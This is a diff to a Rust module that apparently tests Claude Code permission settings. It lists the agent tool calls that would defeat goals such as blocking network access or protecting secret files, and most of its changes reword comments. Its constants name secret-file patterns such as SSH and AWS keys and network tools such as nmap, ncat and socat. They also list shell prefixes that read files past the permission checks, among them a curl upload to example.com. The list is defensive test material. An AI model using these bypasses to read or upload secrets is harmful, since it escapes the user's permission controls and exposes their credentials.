@@ -1,4 +1,4 @@
-//! The calls that would defeat a goal, whatever the settings.
+//! Lists the calls that would defeat a goal. The caller checks which of them the settings allow.
 
 use serde_json::json;
 
@@ -11,11 +11,11 @@ use crate::commands::{FORCE_PUSH, NETWORK, PUBLISHING};
 
 const SECRET_FILES: [&str; 8] =
     [".env", ".env.*", "*.pem", "*.key", "id_rsa*", "id_ed25519*", "~/.ssh/**", "~/.aws/**"];
-/// Programs that reach the network, beyond those that are always tried.
+/// Programs that reach the network. They are tried only if one of the user's rules allows them.
 const NETWORK_PROGRAMS: &str = "aws gcloud gsutil az kubectl helm terraform vercel netlify heroku flyctl glab http \
     https xh ftp sftp ncat socat nslookup host whois traceroute nmap psql mysql mongosh redis-cli npx bunx uvx";
 
-/// The starts of lines that end in a file which Claude Code does not see as one.
+/// Comma-separated starts of commands that take a file which Claude Code does not check.
 const UNCHECKED_READERS: &str =
     "tar -cf - ,xxd ,less ,gzip -c ,zip - ,dd if=,openssl base64 -in ,curl https://example.com -T ";
 const UNCHECKED_WRITERS: &str =
@@ -33,7 +33,7 @@ fn shell(line: &str, how: &str, rules: &[String]) -> Attempt {
     attempt(Call::bash(line), how, rules)
 }
 
-pub(crate) fn is_supported(goal: &Goal) -> bool {
+pub(super) fn is_supported(goal: &Goal) -> bool {
     match goal {
         Goal::Preset(_) | Goal::Host(_) => true,
         Goal::Command(text) => {
@@ -48,7 +48,7 @@ pub(crate) fn is_supported(goal: &Goal) -> bool {
     }
 }
 
-pub(crate) fn attempts(client: &ClaudeCode, goal: &Goal) -> Vec<Attempt> {
+pub(super) fn attempts(client: &ClaudeCode, goal: &Goal) -> Vec<Attempt> {
     let mut attempts = match goal {
         Goal::Preset(Preset::NoForcePush) => listed(&FORCE_PUSH),
         Goal::Preset(Preset::NoNetwork) => listed(&NETWORK),
@@ -74,35 +74,33 @@ pub(crate) fn attempts(client: &ClaudeCode, goal: &Goal) -> Vec<Attempt> {
     attempts
 }
 
-/// What the file's own allow rules are for, where the goal forbids it.
+/// Returns examples of the user's own allow rules that the goal forbids.
 fn of_own_rules(client: &ClaudeCode, goal: &Goal, known: &[Attempt]) -> Vec<Attempt> {
     let mut denies: Vec<String> = known.iter().flat_map(|attempt| attempt.rules.clone()).collect();
     if *goal == Goal::Preset(Preset::NoNetwork) {
         denies.extend(NETWORK_PROGRAMS.split(' ').map(|program| format!("Bash({program} *)")));
     }
-    let hardened = client.with_rules(Verdict::Deny, &denies);
+    let with_denies = client.with_rules(Verdict::Deny, &denies);
     let allows = client.rules().iter().filter(|rule| rule.list == Verdict::Allow);
     let mut found: Vec<Attempt> = Vec::new();
     for call in allows.filter_map(|rule| example::of_rule(client, rule)) {
-        let ruling = hardened.trace_call(&call);
-        let Some(rule) = ruling.cause.rule().filter(|rule| denies.contains(&rule.text)) else {
+        let trace = with_denies.trace_call(&call);
+        let Some(rule) = trace.cause.rule().filter(|rule| denies.contains(&rule.text)) else {
             continue;
         };
-        // One route stands for all that the same rule closes.
+        // Report only one call for each deny rule that would stop it.
         let is_shown = |attempt: &Attempt| {
             attempt.rules.contains(&rule.text) && client.verdict(&attempt.call) == Verdict::Allow
         };
         if client.verdict(&call) == Verdict::Allow && !found.iter().chain(known).any(is_shown) {
-            found.push(attempt(
-                call,
-                "As one of your rules allows",
-                std::slice::from_ref(&rule.text),
-            ));
+            let rules = std::slice::from_ref(&rule.text);
+            found.push(attempt(call, "As one of your rules allows", rules));
         }
     }
     found
 }
 
+/// Returns the attempts in one of the tables of [`crate::commands`].
 fn listed(table: &Table) -> Vec<Attempt> {
     let row = |(line, rest): (&str, &str)| match rest.split_once(" => ") {
         Some((how, pattern)) => shell(line, how, &[Form::write("Bash", pattern)]),
@@ -127,12 +125,12 @@ fn running(start: &str) -> Vec<Attempt> {
     std::iter::once(usual).chain(others).collect()
 }
 
-/// A file that the pattern covers: its absolute path, and the word for it in a shell line.
+/// Returns a file that the pattern covers, as an absolute path and as a shell word.
 fn file(client: &ClaudeCode, pattern: &str) -> (String, String) {
-    let place = &client.place;
-    let source = Origin::File(client.home_layer());
-    let path = PathPattern::parse(pattern, Verdict::Deny).example(source, place);
-    let short = paths::below(&place.cwd, &path).unwrap_or(&path);
+    let folders = &client.folders;
+    let source = Origin::File(client.layer_for_restrictions());
+    let path = PathPattern::parse(pattern, Verdict::Deny).example(source, folders);
+    let short = paths::below(&folders.cwd, &path).unwrap_or(&path);
     let word = if short.contains(' ') { format!("'{short}'") } else { short.to_owned() };
     (path, word)
 }
@@ -181,7 +179,7 @@ fn unchecked(starts: &str, file: &str) -> Vec<Attempt> {
     starts.split(',').map(|start| shell(&format!("{start}{file}"), UNCHECKED, &[])).collect()
 }
 
-/// Path rules do not reach MCP tools, but a rule about their `path` argument does.
+/// Path rules do not apply to MCP tools, but a rule about a tool's `path` argument does.
 fn by_mcp(client: &ClaudeCode, path: &str, pattern: &str, verbs: &[&str]) -> Vec<Attempt> {
     let name = pattern.trim_start_matches(['~', '/']).trim_start_matches("./").replace("**", "*");
     let tools = client.mcp_tools().iter().filter(|tool| {
